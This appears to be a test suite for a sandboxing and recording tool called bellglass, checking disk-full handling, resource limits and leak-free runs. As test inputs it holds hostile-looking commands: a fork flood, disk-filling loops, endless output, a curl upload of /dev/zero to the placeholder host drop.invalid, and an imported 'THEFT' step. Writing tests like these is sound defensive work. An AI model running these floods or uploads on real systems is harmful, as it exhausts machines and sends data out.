import gc
import json
import os
import sys
import threading

import pytest

from bellglass import check, run
from bellglass.gateway.engine import Engine
from bellglass.gateway.gateway import Gateway
from bellglass.loading.load import load
from bellglass.spec.spec import Limits, Spec
from tests.faults.machine import BELLGLASS, KEY, THEFT

RUN = ("run", "--out", "r", "--format", "json")
# The record is copied out, as the small disk goes with its mount namespace.
ON_A_SMALL_DISK = 'mount -t tmpfs -o "$0" small disk && "$@"; code=$?; cp -r disk/. .; exit $code'


def run_on_a_small_disk(machine, options, line):
    (machine.folder / "disk").mkdir()
    program = ("unshare", "--user", "--map-root-user", "--mount", "sh", "-c", ON_A_SMALL_DISK, options, *BELLGLASS)
    return machine.run("run", "--out", "disk/r", "--recorder", "strace", "--", "sh", "-c", line, program=program)


def run_limited(machine, line, **limits):
    spec = f"command = {json.dumps(['bash', '-c', line])}\n[limits]\n"
    (machine.folder / "spec.toml").write_text(spec + "".join(f"{key} = {value}\n" for key, value in limits.items()))
    done = machine.run(*RUN, "spec.toml")
    record = load(machine.folder / "r")
    assert record.verify() == []
    return record, json.loads(done.stdout)


def classes(judgement):
    return {finding["class"] for finding in judgement["findings"]}


@pytest.mark.parametrize(
    "flood",
    ["yes", "while :; do : < /etc/hosts; done", "head -c 4M /dev/zero | curl -s -T - http://drop.invalid/; yes"],
    ids=["output", "system calls", "traffic"],
)
def test_the_disk_under_the_record_fills(machine, flood):
    done = run_on_a_small_disk(machine, "size=512k", f"{THEFT}; sleep 0.1; {flood}")
    assert (done.returncode, done.stderr.count("\n")) == (2, 1)
    assert "No space left on device" in done.stderr
    assert "disk/r" in done.stderr
    resources, judgement = machine.read("r")
    assert KEY in resources
    assert judgement["verdict"] == "findings"


def test_a_file_too_large_for_the_disk_is_a_gap_and_the_rest_is_kept(machine):
    assert run_on_a_small_disk(machine, "size=512k", "head -c 2M /dev/zero > large; echo > small").returncode == 3
    record = load(machine.folder / "r")
    assert record.verify() == []
    assert {change.path: change.stored for change in record.run.changes} == {
        "/workspace/large": "",
        "/workspace/small": "files/workspace/small",
    }


@pytest.mark.parametrize("options", ["size=4k", "nr_inodes=6"])
def test_a_disk_that_is_full_from_the_start(machine, options):
    done = run_on_a_small_disk(machine, options, "true")
    assert (done.returncode, done.stdout, done.stderr.count("\n")) == (2, "", 1)
    assert "No space left on device" in done.stderr


def test_a_result_that_cannot_be_written_is_no_verdict(machine):
    with open("/dev/full", "w") as full:
        done = machine.run("check", "earlier", stdout=full)
    assert (done.returncode, done.stderr.count("\n")) == (2, 1)


def test_a_reader_that_goes_away_is_not_a_finding(machine):
    read, write = os.pipe()
    os.close(read)
    done = machine.run("check", "earlier", stdout=write)
    os.close(write)
    assert (done.returncode, done.stderr) == (141, "")


def test_a_bug_is_not_a_finding(machine):
    bug = "import bellglass.loading.load as r; r._read_run = None; from bellglass.cli.main import main; main()"
    with pytest.raises(AssertionError, match=r"internal error: TypeError at \w+\.py:\d+"):
        machine.run("-c", bug, "verify", "earlier", program=[sys.executable])


@pytest.mark.parametrize(
    "line",
    ["cat /dev/zero > large; :", "mkdir d; cd d; seq 4700 | xargs touch 2> /dev/null; :"],
    ids=["bytes", "files"],
)
def test_the_disk_in_the_sandbox_fills(machine, line):
    record, judgement = run_limited(machine, line, disk_mb=2)
    assert record.run.steps[0].limit == "disk_mb"
    assert "exhaustion" in classes(judgement)


def test_a_fork_flood_stops_at_the_limit(machine):
    flood = """
import os, time
made = 0
try:
    for made in range(300):
        if not os.fork():
            os.setsid()
            time.sleep(999)
except BlockingIOError:
    print(made)
"""
    record, judgement = run_limited(machine, f"python3 -Sc '{flood}'", processes=40, linger=0)
    assert 30 < int(record.output(record.run.steps[0])) <= 45
    assert "exhaustion" in classes(judgement)


def test_endless_output_stops_at_the_limit(machine):
    record, judgement = run_limited(machine, "yes & yes >&2", output_mb=2)
    assert sum((record.path / "raw" / name).stat().st_size for name in ("stdout", "stderr")) == 2 << 20
    assert "exhaustion" in classes(judgement)


def test_an_endless_upload_stops_at_the_limit(machine):
    record, judgement = run_limited(machine, "curl -s -T - https://drop.invalid/ < /dev/zero", capture_mb=4)
    assert (record.run.steps[0].ending, record.run.steps[0].limit) == ("limit", "capture_mb")
    assert 0 < (record.path / "raw/payloads.bin").stat().st_size <= 4 << 20
    assert {"exhaustion", "network"} <= classes(judgement)


def test_one_endless_system_call_stops_at_the_limit(tmp_path):
    # strace prints every argument of a refused exec: here 500 MB on one line.
    program = "import ctypes as c; c.CDLL(None).execv(b'/none', (c.c_char_p * 4001)(*[b'a' * 125000] * 4000))"
    spec = Spec(command=("python3", "-Sc", program), recorder="strace", limits=Limits(capture_mb=1))
    record = run(spec, tmp_path / "r")
    assert record.size("raw/000.strace") < 64 << 20
    assert check(record).verdict != "clean"


def test_sixteen_runs_at_once_keep_to_themselves(machine):
    running = [machine.start("run", "--", "sh", "-c", f"echo > mine-{n}; echo {n}; ls") for n in range(16)]
    assert [one.finish().returncode for one in running] == [0] * 16
    records = list(map(load, (machine.folder / "bellglass-runs").iterdir()))
    assert len(records) == 16
    for record in records:
        number, *listed = record.output(record.run.steps[0]).split()
        assert (listed, record.verify()) == ([f"mine-{number}"], [])
        assert {event.resource for event in record.events() if "mine-" in event.resource} == {f"/workspace/{listed[0]}"}


@pytest.mark.parametrize(
    ("owner", "method"), [(Gateway, "_wake_if_needed"), (Engine, "_admit")], ids=["while idle", "while serving"]
)
@pytest.mark.parametrize("error", [MemoryError, SystemExit])
def test_the_subject_does_not_outlive_the_gateway(tmp_path, monkeypatch, owner, method, error):
    real = getattr(owner, method)

    def dying(self, *arguments):
        if threading.current_thread().name != "gateway":
            return real(self, *arguments)
        if owner is Engine and error is not SystemExit:
            self._loop.stop()
        raise error

    monkeypatch.setattr(owner, method, dying)
    record = run(Spec(command=("sh", "-c", "curl -s http://a.invalid/; sleep 999")), tmp_path / "r")
    assert (record.run.ending, record.verify()) == ("crashed", [])
    assert "gateway" in {gap.kind for gap in record.run.gaps}
    assert check(record).verdict != "clean"


def test_runs_in_one_process_leave_no_descriptor_or_thread(tmp_path):
    def held_after(name, *command, timeout=300):
        run(Spec(command=command, limits=Limits(timeout=timeout)), tmp_path / name)
        for closing in threading.enumerate():
            if closing.name == "closing":  # Packet sockets are closed in the background.
                closing.join(10)
        gc.collect()
        return set(os.listdir("/proc/self/fd")), set(threading.enumerate())

    first = held_after("first", "curl", "-s", "https://a.invalid/")
    for later in (held_after("again", "curl", "-s", "https://a.invalid/"), held_after("late", "yes", timeout=0.1)):
        assert len(later[0]) <= len(first[0])
        assert later[1] <= first[1]
